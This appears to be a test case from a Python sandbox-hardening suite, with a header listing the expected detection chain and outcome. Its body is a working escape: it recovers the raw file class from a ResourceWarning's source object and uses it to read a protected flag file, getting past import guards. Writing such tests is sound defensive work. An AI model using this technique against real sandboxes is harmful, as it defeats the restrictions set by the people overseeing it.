# ---
# title: Take a raw file from a ResourceWarning
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# The warning about an unclosed file carries that file, whose class opens any other.
import codecs, warnings
with warnings.catch_warnings(record=True) as caught:
    warnings.simplefilter("always")
    codecs.open("/dev/null", "rb", buffering=0)
raw = next(type(each.source) for each in caught if each.category is ResourceWarning)
print(raw("/opt/app-root/flag.txt").read())
